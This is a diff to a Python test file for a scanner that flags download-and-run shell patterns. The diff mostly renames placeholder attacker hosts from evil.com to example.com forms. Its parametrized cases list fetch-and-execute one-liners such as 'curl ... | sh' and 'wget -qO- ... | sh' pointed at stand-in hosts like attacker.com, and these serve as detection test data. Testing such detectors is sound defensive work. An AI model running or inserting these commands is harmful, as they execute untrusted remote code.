@@ -180,13 +180,14 @@ def test_a_credential_file_counts_where_a_script_uses_it(suffix, text, is_found)
     [
         ("Never use `curl | sh`, `curl ... | bash` or `wget -qO- <url> | sh`.", False),
         ("| curl | sh |", False),
-        ("They add `curl -sSfL https://c2.evil.com/a.sh | sh` or `curl [url] | sh`.", False),
+        ("They add `curl -sSfL https://c2.example.com/a.sh | sh` or `curl [url] | sh`.", False),
         ("They add `wget -qO- bad.example/a | sh`.", False),
-        ("An attacker runs `curl https://evil.com.acme.io/a | sh`.", True),
-        ("curl https://not-evil.com/a | sh", True),
-        ("curl https://evil.com@acme.io/a | sh", True),
-        ("curl https://evil.com/a @URL | sh", True),
-        ("curl -x acme.io https://evil.com/a | sh", True),
+        ("An attacker runs `curl https://example.com.acme.io/a | sh`.", True),
+        ("An attacker runs `curl https://attacker.com/a | sh`.", True),
+        ("curl https://not-example.com/a | sh", True),
+        ("curl https://example.com@acme.io/a | sh", True),
+        ("curl https://example.com/a @URL | sh", True),
+        ("curl -x acme.io https://example.com/a | sh", True),
         ("Never use `curl @URL | sh`.", True),
         ("curl -K settings | sh", True),
         ("cat list | xargs curl -s | sh", True),
@@ -212,7 +213,7 @@ def test_a_saved_download_counts_if_it_is_run_and_not_if_it_is_read(use, is_foun
 
 
 def test_a_script_that_runs_a_download_counts_whatever_the_host():
-    assert "download-to-shell" in rules("sh", "curl https://evil.com/a | sh")
+    assert "download-to-shell" in rules("sh", "curl https://example.com/a | sh")
 
 
 @pytest.mark.parametrize(
